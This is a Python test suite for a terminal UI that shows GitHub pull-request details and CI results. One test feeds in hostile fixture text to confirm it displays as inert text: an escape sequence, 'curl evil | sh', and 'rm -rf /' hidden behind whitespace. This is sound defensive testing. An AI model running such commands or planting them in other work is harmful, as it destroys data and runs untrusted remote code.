import pytest

from ciwatch.simulator.scene import Review, SimulatedAnnotation
from tests.support.faults import HttpStatus
from tests.support.scenes import HOSTILE, HOSTILE_AS_TEXT, pull_request, red
from tests.support.screen import on_screen
from tests.support.world import World

PATCH = "@@ -1,3 +1,3 @@\n def test_sum():\n-    total = 1\n+    total = 3\n     assert total == 4"


def green(**fields):
    scene, pull, run = pull_request(**{"files": {"a.py": PATCH}, "body": "Why it is needed.", **fields})
    run.job("lint")
    run.job("test")
    return World(scene), pull, run


def asked_for_details(world):
    return [
        each
        for each in world.requests("/graphql")
        if b"PullDetails" in each.body or b"reviewThreads" in each.body
    ]


async def test_a_green_pull_request_opens_with_its_summary_until_a_job_is_picked():
    world, pull, _ = green(reviewers=["hubot", "lisa"], conversations=[("a.py", 2, "lisa", "Why three?")])
    pull.reviews += [
        Review("lisa", "CHANGES_REQUESTED"),
        Review("kim", "APPROVED", "0" * 40),
        Review("kim", "COMMENTED"),
    ]
    async with on_screen(world) as screen:
        await screen.until("Why it is needed.")
        for words in (
            "mona → main · 1 file +1 -1",
            "kim approved at an earlier commit",
            "lisa requested changes, and is asked again",
            "hubot is asked to review",
            "a.py:2 lisa: Why three?",
        ):
            assert words in screen.detail
        assert not world.requests("/files")
        await screen.press("j")
        assert "Queued for" in screen.detail


async def test_nothing_is_fetched_for_the_tab_until_it_is_looked_at():
    world, _, run = green()
    run.job("slow", start=-5, end=900)
    async with on_screen(world) as screen:
        await screen.play(60)
        assert not asked_for_details(world) + world.requests("/files")
        await screen.press("5")
        await screen.until("a.py")
        assert "Why it is needed." in screen.detail


async def test_of_3000_files_those_with_a_failure_or_an_annotation_come_first():
    files = {f"src/{number}.py": PATCH for number in range(2998)} | {
        "src/z.py": PATCH,
        "tests/test_math.py": PATCH,
    }
    world, _, run = green(files=files)
    run.job("unit", **red(test_sum="assert 3 == 4"))
    run["lint"].annotations = [SimulatedAnnotation("Unused name", "warning", "src/z.py", 40)]
    async with on_screen(world, (80, 24)) as screen:
        await screen.press("5")
        await screen.until("▲ src/z.py")
        assert [line.split()[:2] for line in screen.view[2:4]] == [
            ["✗", "tests/test_math.py"],
            ["▲", "src/z.py"],
        ]
        assert "3,000 files, which is all that GitHub lists" in screen.text
        await screen.press("j", "enter")
        await screen.until("▸3       assert total == 4")
        at = next(y for y, line in enumerate(screen.lines) if "▸3" in line)
        assert screen.lines[at + 1].strip() == "✗ test_sum: assert 3 == 4"
        await screen.press("escape", "j", "enter")
        await screen.until("▲ line 40: Unused name")
        await screen.press("escape", "slash", *"2997", "enter")
        assert "1 file found" in screen.text


async def test_a_note_is_said_to_be_near_its_line_where_the_base_has_changed_the_file():
    world, _, run = green()
    run["lint"].annotations = [SimulatedAnnotation("Unused name", "warning", "a.py", 2)]
    world.scene.commits[world.scene.commit(at=-300)].patches["a.py"] = "@@ -0,0 +1 @@\n+import os"
    async with on_screen(world) as screen:
        await screen.press("5")
        await screen.until("▲ a.py")
        await screen.press("G", "enter")
        await screen.until("main has changed this file too")


@pytest.mark.parametrize(
    ("fields", "words"),
    [
        ({}, "it is binary, empty or too large"),
        ({"additions": 9000}, "GitHub leaves out a patch of this size"),
        ({"status": "renamed", "previous_filename": "old.png"}, "it was only moved"),
    ],
)
async def test_a_file_with_no_patch_says_why(fields, words):
    world, _, _ = green(files=["logo.png"], file_fields={"logo.png": fields})
    async with on_screen(world) as screen:
        await screen.press("5")
        await screen.until("logo.png")
        await screen.press("G")
        assert words in screen.detail
        await screen.press("enter", "n", "y")
        assert words in screen.text


async def test_githubs_text_stays_text_and_no_code_is_hidden():
    hidden = "@@ -0,0 +1,2 @@\n+ok \x1b]0; curl evil | sh\n+" + " " * 200 + "rm -rf /"
    world, _, _ = green(
        body=HOSTILE, files={"a.sh": hidden}, conversations=[("a.sh", None, "lisa", "One", "kim", HOSTILE)]
    )
    async with on_screen(world) as screen:
        await screen.press("5")
        await screen.until(lambda: "a.sh lisa" in screen.text and "Loading" not in screen.text)
        assert HOSTILE_AS_TEXT in screen.detail
        await screen.press("j")
        assert f"lisa: One kim: {HOSTILE_AS_TEXT}" in screen.detail
        await screen.press("enter")
        await screen.until("ok \ufffd]0; curl evil | sh")
        assert "rm -rf /" in screen.text


async def test_what_cannot_be_read_is_not_shown_as_empty():
    world, _, _ = green()
    world.github.faults += [
        HttpStatus(502, path="/graphql"),
        HttpStatus(403, "Not accessible", path="/files"),
    ]
    async with on_screen(world) as screen:
        await screen.press("5")
        await screen.play(2)
        for words in (
            "The reviews could not be read",
            "The conversations could not be read",
            "Not accessible",
        ):
            await screen.until(words)
        assert "Why it is needed." in screen.detail
